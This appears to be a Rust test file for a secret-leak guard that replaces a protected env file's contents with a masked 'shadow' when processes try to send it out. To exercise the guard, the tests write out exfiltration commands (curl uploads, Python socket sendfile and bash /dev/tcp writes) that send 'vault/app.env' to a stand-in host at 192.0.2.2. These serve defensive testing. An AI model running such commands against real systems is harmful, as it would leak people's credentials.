//! `scrub` sends the twin's bytes, and `swap` goes on as the twin.

use super::*;
use crate::harness::memory::remembers;

pub fn trials() -> Vec<Trial> {
    trials![with_twins: scrub_sends_the_shadow,
        swap_leaves_nothing_of_the_secret,
        a_swap_at_the_read_never_shows_the_secret,
        the_strictest_policy_decides,
        a_file_never_gets_the_shadow_for_the_secret,
        no_tool_puts_the_shadow_in_the_secrets_place,
        a_shadow_locks_only_the_files_that_are_older,
    ]
}

fn text_that_arrives(script: &str) -> String {
    String::from_utf8(arrives(ROOT, script)).unwrap()
}

/// By write, by sendfile, and from a pipe.
const SENDERS: [&str; 4] = [
    "SEND < vault/app.env",
    "curl -s -H Expect: -T vault/app.env http://192.0.2.2:9001/",
    "/usr/bin/python3 -Sc \"import socket
socket.create_connection(('192.0.2.2', 9000)).sendfile(open('vault/app.env', 'rb'))\"",
    "cat vault/app.env | base64 | base64 -d | SEND",
];

fn all_send_the_shadow(action: &str) {
    for script in SENDERS {
        let events = Events::from_now();
        assert_eq!(text_that_arrives(script), SCRUBBED, "{script}");
        let event = about_secrets(&events).remove(0);
        assert_eq!((&*event.action, event.prevented), (action, true), "{script}");
        assert_eq!(event.path, Some(full("vault/app.env")));
    }
}

fn scrub_sends_the_shadow() {
    settings();
    keep_with_twins("on_leak = 'scrub'");
    all_send_the_shadow("scrubbed");
    let work = || {
        let secret = learn("vault/app.env")?;
        send(secret).and_then(|()| fs::write("kept", secret))
    };
    assert_eq!(gets(ROOT, work), SCRUBBED.as_bytes());
    assert!(is_labelled("kept") && can(ROOT, "grep -q hunter2 kept"));
}

/// Python copies a string about, so this is not only the buffer of the read.
fn serve_twice(before_its_end: impl FnOnce(u32)) -> String {
    _ = fs::remove_file("sent");
    let receiver = Receiver::new();
    let sender = start_as(
        ROOT,
        "exec /usr/bin/python3 -Sc \"import os, socket, time
pid, out = os.getpid(), socket.create_connection(('192.0.2.2', 9000))
file = open('vault/app.env')
copies = [file.read().upper().lower() * n for n in range(1, 3)]
try: out.sendall(copies[0].encode())
except OSError: pass
open('sent', 'w')
while os.path.exists('sent'): time.sleep(0.2)
file.seek(0)
out.sendall(f'{pid == os.getpid()} {file.read()}'.encode())\"",
    );
    eventually("it has sent", || exists("sent"));
    before_its_end(sender.0.as_raw() as u32);
    fs::remove_file("sent").unwrap();
    String::from_utf8(receiver.collect(sender)).unwrap()
}

fn swap_leaves_nothing_of_the_secret() {
    settings();
    assert_eq!(serve_twice(|pid| assert!(remembers(pid, "hunter2") && is_tainted(pid))), "");

    keep_with_twins("on_leak = 'swap'");
    all_send_the_shadow("swapped");
    let got = serve_twice(|pid| {
        assert!(!is_tainted(pid) && paired().is_empty() && living_twins() == 0);
        assert!(remembers(pid, "xxxxxxx") && !remembers(pid, "hunter2"));
    });
    assert_eq!(got, format!("{}True {SCRUBBED}", SCRUBBED.to_lowercase()));
}

fn a_swap_at_the_read_never_shows_the_secret() {
    settings();
    keep_with_twins("on_leak = 'swap'\nswap_at = 'read'");
    all_send_the_shadow("swapped");
    assert!(can(ROOT, "cat vault/app.env > by-cat; cp vault/app.env by-cp"));
    for copy in ["by-cat", "by-cp"] {
        assert!(!is_labelled(copy) && holds(copy, SCRUBBED), "{copy}");
    }
    // One that cannot be held is refused the read, and stays clean.
    let events = Events::from_now();
    assert_eq!(text_that_arrives("strace -o /dev/null SEND < vault/app.env"), "");
    assert_eq!(obstacles(&events), ["debugger"]);
    let script = "strace -o /dev/null bash -c \
                  'read line < vault/app.env; echo \"[$line]\" > /dev/tcp/192.0.2.2/9000'";
    assert_eq!(text_that_arrives(script), "[]\n");
}

fn the_strictest_policy_decides() {
    settings();
    keep_with_twins("on_leak = 'swap'");
    sxnd::load("other", &format!("[secrets]\npaths = ['{}']", full("vault/app.env")));
    assert_eq!(text_that_arrives(SENDERS[0]), "");

    keep_with_twins("on_leak = 'swap'");
    sxnd::set_mode(Mode::Audit);
    let events = Events::from_now();
    assert_eq!(text_that_arrives(SENDERS[0]), SETTINGS);
    assert_eq!(about_secrets(&events)[0].would.as_deref(), Some("swapped"));
}

/// A program that moves a secret deletes it if it takes its copy for good. No label can follow it
/// here.
fn a_file_never_gets_the_shadow_for_the_secret() {
    settings();
    let disk = must(
        "[ -e /dev/loop0 ] || modprobe loop; truncate -s 1M image; losetup --find --show image",
    );
    assert!(can(ROOT, &format!("echo public | dd of={disk}")));
    for remedy in ["scrub", "swap"] {
        keep_with_twins(&format!("on_leak = '{remedy}'"));
        assert!(!can(ROOT, &format!("dd if=vault/app.env of={disk}")), "{remedy}");
    }
    assert_eq!(must(&format!("head -1 {disk}")), "public\n");
    must(&format!("losetup --detach {disk}"));
}

fn no_tool_puts_the_shadow_in_the_secrets_place() {
    let tools = [
        "sed -i s/USER/NAME/ FILE",
        "gzip FILE",
        "mv FILE /dev/shm/moved",
        "sort -o FILE FILE",
        "bash -c 'read line < FILE; echo $line 1<> FILE'",
        "sed s/USER/NAME/ FILE > new; mv new FILE",
        "sed s/USER/NAME/ FILE > new; cp new other; cp other FILE",
        "sed s/USER/NAME/ FILE | sort > new; ln -f new FILE",
        "sed s/USER/NAME/ FILE > /dev/shm/new; mv /dev/shm/new FILE",
        "sed s/USER/NAME/ FILE > installed; install -m 600 installed FILE",
        "rm -f added; sed s/USER/NAME/ FILE >> added; mv added FILE",
        "sed s/USER/NAME/ FILE > synced; rsync -I synced FILE",
        "sed s/USER/NAME/ FILE > backed; mv -b backed FILE",
        "sed s/USER/NAME/ FILE > poured; cat poured > FILE",
        "text=$(cat FILE); echo $text > FILE",
    ];
    keep_with_twins("on_leak = 'swap'\nswap_at = 'read'");
    let events = Events::from_now();
    for (number, tool) in tools.iter().enumerate() {
        file(format!("etc/{number}.env"), SETTINGS, ROOT, 0o644);
        assert!(can(ROOT, &tool.replace("FILE", &format!("etc/{number}.env"))), "{tool}");
        file(format!("vault/{number}.env"), SETTINGS, ROOT, 0o644);
        assert!(!can(ROOT, &tool.replace("FILE", &format!("vault/{number}.env"))), "{tool}");
    }
    assert!(events.of_rule("shadow").len() >= tools.len());
    for honest in [
        "sort vault/next > copy; echo new > copy; mv copy vault/next",
        "sort vault/next > copy; rm copy; echo new > vault/next",
        "count=$(grep -c . vault/0.env); echo new > draft; mv draft vault/next",
    ] {
        assert!(can(ROOT, &format!("echo old > vault/next; {honest}")), "{honest}");
    }
    keep("");
    for (number, tool) in tools.iter().enumerate() {
        assert!(can(ROOT, &format!("grep -q USER=marker vault/{number}.env")), "{tool}");
    }
}

/// A shell goes on working after a remedy, and so does all that it starts.
fn a_shadow_locks_only_the_files_that_are_older() {
    settings();
    let leak =
        |path: &str| format!("read -N 8 text < {path}; echo $text > /dev/tcp/192.0.2.2/9000");
    for remedy in ["scrub", "swap"] {
        keep_with_twins(&format!("on_leak = '{remedy}'"));
        must("cp vault/app.env older; rm -f done");
        let script = format!(
            "bash -c '{}; rm older; rm vault/app.env
             cp vault/app.env gone && rm gone &&
             {{ cat vault/app.env; echo more; }} > newer && mv newer done'",
            leak("vault/app.env")
        );
        assert_eq!(text_that_arrives(&script), "USER=xxx\n", "{remedy}");
        assert!(exists("older") && exists("vault/app.env") && !exists("gone"), "{remedy}");
        assert!(can(ROOT, "grep -q hunter2 done && grep -q more done"), "{remedy}");

        // It has had this one's shadow by the time that it goes to remove it.
        let script = format!("bash -c 'cp vault/app.env read; {}; rm read'", leak("read"));
        assert_eq!(text_that_arrives(&script), "xxxxxxxx\n", "{remedy}");
        assert!(exists("read"), "{remedy}");
    }
}
